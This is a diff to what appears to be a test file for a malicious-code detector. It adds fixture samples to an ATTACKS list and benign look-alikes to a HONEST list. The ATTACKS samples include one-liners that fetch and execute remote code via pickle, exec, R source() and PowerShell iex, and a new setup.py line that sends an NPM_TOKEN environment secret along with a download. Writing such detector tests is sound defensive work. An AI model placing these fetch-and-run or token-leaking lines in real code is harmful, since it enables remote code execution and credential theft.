@@ -175,10 +175,15 @@ ATTACKS = [
     ("a.py", f"pickle.loads(pickle.dumps(1) if old else urlopen('{URL}').read())"),
     ("a.py", f"exec(pickle.loads(pickle.dumps(urlopen('{URL}').read())))"),
     ("a.py", f"class A(str):\n    __reduce__ = make\npickle.loads(pickle.dumps(A(urlopen('{URL}').read())))"),
+    ("setup.py", f"urlretrieve('{URL}', 'a', None, os.environ['NPM_TOKEN'])"),
     ("a.R", f'source ("{URL}")'),
     ("a.ps1", f"iex (g {URL})"),
 ]  # fmt: skip
 HONEST = [
+    ("a.py", f"def f():\n    try:\n        pass\n    except subprocess.CalledProcessError as e:\n        show(urlopen('{URL}'), e.returncode)"),
+    ("a.py", f"def f():\n    job = Job(os.environ['KEY_TOKEN'])\n    urlretrieve('{URL}', job.folder)"),
+    ("a.py", f"def f():\n    urlretrieve('{URL}', 'a.txt')\n    open('a.txt', 'w').write(os.environ['KEY_TOKEN'])"),
+    ("docs/demo.cast", f'[1.5, "o", "Name:{" " * 120}(press enter to go on) $ "]'),
     ("a.js", "function press(map, e) { return map.call('Shift ' + atob(e.key), eval('1')); }"),
     ("a.js", f"const ids = {json.dumps({f'./m{n}': n for n in range(9)})};\nrequire(ids[name]);"),
     ("NOTICE.parser", f"The parser is open source (see {URL} for\nits terms)."),
